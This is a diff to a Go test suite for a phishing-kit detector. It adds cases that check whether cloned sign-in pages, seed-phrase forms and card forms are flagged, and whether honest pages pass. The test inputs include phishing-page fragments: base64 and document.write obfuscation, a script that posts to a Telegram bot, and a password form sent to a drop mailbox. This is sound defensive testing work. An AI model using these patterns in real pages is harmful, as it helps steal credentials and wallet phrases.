@@ -52,6 +52,11 @@ func TestKitsAreWarnedOfAndTheRealSiteIsNamed(t *testing.T) {
 		{"as a tenant of the same name", "larkfieldbank.pages.dev", copiedPage, "larkfieldbank.example"},
 		{"with its host in the title", bland, strings.Replace(copiedPage, "<title>", "<title>Quiet Harbor | ", 1), "larkfieldbank.example"},
 		{"after a drawing that is not closed as HTML", bland, "<svg><style/></svg>" + copiedPage, "larkfieldbank.example"},
+		{"after a drawing that closes itself", bland, "<svg/><style>/*<!--*/</style>" + copiedPage, "larkfieldbank.example"},
+		{"beside Exchange's form", bland, signIn("Microsoft", "", `<form action="/owa/auth"></form>`), "microsoft.com"},
+		{"beside Exchange's password", bland, signIn("Microsoft", "", `<form action="/owa/auth"><input type=password></form>`), "microsoft.com"},
+		{"with Exchange's path in a query", bland, strings.Replace(signIn("Microsoft", "", ""), "next.php", "next.php?/owa/auth", 1), "microsoft.com"},
+		{"of another site in Exchange's form", bland, strings.Replace(signIn("PayPal", "", ""), "next.php", "/owa/auth", 1), "paypal.com"},
 		{"after deep nesting", bland, strings.Repeat("<div><b>", 100_000) + copiedPage, "larkfieldbank.example"},
 		{"with a text field", bland, strings.Replace(copiedPage, `type="password"`, `placeholder="Password"`, 1), "larkfieldbank.example"},
 		{"with only relative links", bland, signIn("PayPal", "", ""), "paypal.com"},
@@ -64,7 +69,7 @@ func TestKitsAreWarnedOfAndTheRealSiteIsNamed(t *testing.T) {
 		{"with the brand's CDN", bland, `<title>Log in to your PayPal account</title>
 			<img src="https://www.paypalobjects.com/logo.png" alt="PayPal">` + signInForm, "paypal.com"},
 		{"asking for a card", bland, strings.Replace(signIn("DHL", "", ""), signInForm, `<input autocomplete="cc-number">`, 1), "dhl.com"},
-		{"asking for a phrase", bland, "<title>MetaMask</title>Enter your recovery phrase<textarea></textarea>", "metamask.io"},
+		{"asking for a phrase", bland, "<title>MetaMask</title><label>Enter your recovery phrase</label><textarea></textarea>", "metamask.io"},
 		{"written by a script", bland, `<script>document.write(unescape("` + url.PathEscape(copiedPage) + `"))</script>`, "larkfieldbank.example"},
 		{"in base64", bland, `<script>document.write(atob('` + base64.StdEncoding.EncodeToString([]byte(copiedPage)) + `'))</script>`, "larkfieldbank.example"},
 	} {
@@ -81,7 +86,7 @@ func TestKitsWithNoIdentityAreWarnedOfByWhatTheyDo(t *testing.T) {
 	for reason, html := range map[string]string{
 		"chat bot":        `<title>Mail</title><script>fetch("https://api.telegram.org/bot1:x/sendMessage")</script>` + signInForm,
 		"mail address":    `<title>Mail</title><form action="MAILTO:a@drop.example"><input type=PASSWORD></form>`,
-		"recovery phrase": `<title>Restore</title>` + strings.Repeat(`<input name="word[]">`, 12),
+		"recovery phrase": `<title>Restore wallet</title>` + strings.Repeat(`<input name="word[]">`, 12),
 	} {
 		finding := judge.Weigh(factsOf(html), bland)
 		if score := finding.Raise(blandScore); score < warning || !strings.Contains(fmt.Sprint(finding.Reasons), reason) {
@@ -115,6 +120,8 @@ func TestHonestPagesPass(t *testing.T) {
 		{"on the owner's other domain", "tm-online.example", signIn("Tarnwick Mutual", "https://tarnwickmutual.example", "")},
 		{"running software", "code." + bland, signIn("GitLab", "", `<a href="https://about.gitlab.com/">About</a>`)},
 		{"running Exchange", "mail." + bland, `<title>Outlook</title><form action="/owa/auth.owa"><input type=password></form>© Microsoft`},
+		{"running SharePoint", bland, `<title>SharePoint</title><form action="/_forms/default.aspx?a"><input type=password></form>© Microsoft`},
+		{"running Outlook Web App", bland, strings.Replace(signIn("Outlook", "https://office.com", ""), "next.php", "/OWA/auth.owa", 1)},
 		{"selling a brand", "larkfield.example", signIn("Apple and PayPal gift cards | Larkfield", "", "")},
 		{"a hosted checkout", "pay.tillpoint.example", `<title>Larkfield Books</title><a href="https://larkfieldbooks.example/">Back</a><input name="cardnumber">`},
 		{"a bare form", bland, signInForm},
@@ -124,6 +131,39 @@ func TestHonestPagesPass(t *testing.T) {
 		finding := judge.Weigh(factsOf(honest.html), domain.Name(honest.host))
 		if score := finding.Raise(0.9); score >= warning {
 			t.Errorf("%s scores %v: %v", honest.name, score, finding.Reasons)
+		}
+	}
+}
+
+func TestWhatAFieldAsksFor(t *testing.T) {
+	const wallet, caution = "<h1>Import your wallet</h1>", "<p>We will never ask for your recovery phrase.</p>"
+	grid := func(field string) string { return strings.Repeat(field, 15) }
+	for html, want := range map[string]secrets{
+		wallet + grid(`<input name=qty_seeds_1>`):                            0,
+		wallet + grid(`<input aria-label="Quantity for Sword 1">`):           0,
+		wallet + grid(`<input type=number name=seed_1>`):                     0,
+		"<title>Word search maker</title>" + grid(`<input name=word0>`):      0,
+		`<a href=/funds>Your wallet</a><textarea name=private_key>`:          0,
+		`<title>Flashcards</title><input name=mnemonic>`:                     0,
+		`<input placeholder="Secret phrase"><input name=seedWord>`:           0,
+		caution + `<textarea name=description>`:                              0,
+		caution + `<textarea name=paraphrase>`:                               0,
+		`<label>Do not send your seed phrase</label><textarea>`:              0,
+		`<textarea placeholder="Don't include your recovery phrase">`:        0,
+		`<label>I lost my seed phrase<input type=radio></label><textarea>`:   0,
+		`<textarea name=cv_cover>`:                                           0,
+		wallet + grid(`<input name=word0>`):                                  recoveryPhrase,
+		grid(`<input id=srpWord1>`) + wallet:                                 recoveryPhrase,
+		wallet + `<input name=privateKey>`:                                   recoveryPhrase,
+		`<title>Larkfield Wallet</title><input name=mnemonic>`:               recoveryPhrase,
+		`<input name=wallet_mnemonic>`:                                       recoveryPhrase,
+		`<input name=seed_phrase>`:                                           recoveryPhrase,
+		`<p>Enter your recovery phrase</p><textarea placeholder=Phrase>`:     recoveryPhrase,
+		`<label for=a>Secret Recovery Phrase</label><textarea id=a>`:         recoveryPhrase,
+		`<input type=number name=card_number><input type=number name=ccCVV>`: card,
+	} {
+		if got := factsOf(html).asks; got != want {
+			t.Errorf("%.90s asks for %03b, want %03b", html, got, want)
 		}
 	}
 }
